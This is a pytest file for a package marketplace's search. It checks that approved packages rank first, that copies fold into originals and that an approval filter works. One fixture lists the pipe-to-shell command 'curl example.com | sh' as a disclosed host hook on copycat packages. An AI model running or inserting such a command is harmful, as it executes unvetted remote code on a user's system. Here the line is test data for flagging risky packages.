"""Approved packages in search: first among equals, never folded away, and a filter."""

import pytest

from marketplace.site.moderation import approval
from marketplace.site.search import index, matching
from marketplace.site.search.engine import search
from marketplace.site.search.query import SORTS, Query
from marketplace.site.search.suggestions import featured, near_misses

HOOK = {"hostHooks": ["curl example.com | sh"]}
PROMPT = "\n".join(f"Step {number}: label the next open issue." for number in range(40))


@pytest.fixture
def triage(publish, change):
    def triage(author, installs=0, readme="Reads each new issue, and labels it.", **overrides):
        listing = {"slug": "triage", "name": "Issue Triage", "description": "Labels open issues."}
        files = {"README.md": readme, ".sandcastle/task.md": PROMPT}
        version = publish(author, files, **listing | overrides)
        change(version, installs=installs)
        return version

    return triage


@pytest.fixture
def original(triage, admin_user):
    approval.approve(admin_user, version := triage("acme"))
    return version


@pytest.mark.parametrize("has_newer", [False, True])
def test_no_copy_outranks_the_original(original, triage, has_newer, monkeypatch):
    if has_newer:
        triage("acme", version="1.1.0")
    triage("popular", installs=10**6, disclosures=HOOK)
    triage("terse", readme="", disclosures=HOOK)
    triage("renamed", slug="issue-triage", name="Triage", disclosures=HOOK)
    texts = ["", "triage", "Issue Triage", "issue-triage", "labels", "label my open issues now"]

    def first(text):
        return search(Query(text)).ids[0]

    assert {text: first(text) for text in texts} == dict.fromkeys(texts, original.package_id)
    assert near_misses("triag")[0] == original.package
    assert featured()[0] == original.package_id
    assert first("popular/triage") != original.package_id
    assert search(Query(sort="installs")).ids[0] != original.package_id

    monkeypatch.setattr(matching, "_BEST", 1)  # as if there were a hundred copies
    assert first("label my open issues now") == original.package_id


def test_copies_fold_into_the_original_in_any_order(original, triage, admin_user):
    popular = triage("popular", installs=1_000)
    triage("newest")

    for text in ("", "labels"):
        for sort in SORTS:
            found = search(Query(text, sort=sort))
            assert (found.ids, found.folded) == ([original.package_id], {original.package_id: 2})

    approval.withhold(admin_user, original)
    assert search(Query()).ids == [popular.package_id]


def test_pages_list_the_approved_first_and_each_package_once(add, admin_user, find):
    versions = [add(f"flow{number}", installs=number // 2) for number in range(6)]
    for number in (0, 2, 3):
        approval.approve(admin_user, versions[number])

    pages = [search(Query(page=page), per_page=2).ids for page in (1, 2, 3)]

    assert pages == [[versions[n].package_id for n in page] for page in ((3, 2), (0, 5), (4, 1))]
    assert find(sort="installs")[-2:] == ["flow0", "flow1"]


def test_under_the_filter_everything_is_of_the_approved_version(original, triage, client):
    triage("acme", version="2.0.0", description="Labels and more.", disclosures=HOOK)
    triage("other", disclosures=HOOK)

    def ask(params):
        return client.get(f"/api/v1/search?{params}").json()

    for _ in ("as updated", "as rebuilt"):
        [result] = ask("approved=yes&host=no&without=host-hook&q=labels")["results"]
        assert (result["version"], result["approved"], result["does"]) == ("1.0.0", True, [])
        assert result["description"] == "Labels open issues."
        assert ask("approved=yes")["facets"]["host"] == {"no": 1}
        assert ask("approved=yes&host=yes")["total"] == 0
        # Each count is what choosing the filter would give.
        assert ask("host=no")["facets"]["approved"] == {"yes": 1}
        assert ask("host=yes")["facets"]["approved"] == {}
        latest = ask("")["results"][0]
        assert (latest["version"], latest["approved"]) == ("2.0.0", False)
        assert (latest["approvedVersion"], latest["does"]) == ("1.0.0", ["host-hook"])
        index.rebuild()


def test_the_filter_shows_only_where_something_is_approved(triage, admin_user, visit):
    version = triage("acme")
    triage("other", disclosures=HOOK)
    assert "pproved" not in visit("/browse").text

    approval.approve(admin_user, version)

    link = visit("/browse").select_one("#Filter-approved-yes")
    assert link.text == "Approved 1"
    filtered = visit(link["href"])
    assert [it.text for it in filtered.select(".package-card .handle")] == ["acme/triage"]
    assert filtered.select_one(".chip")["href"] == "/browse"
    assert "takes only: yes" in visit("/browse?approved=true", 400).text
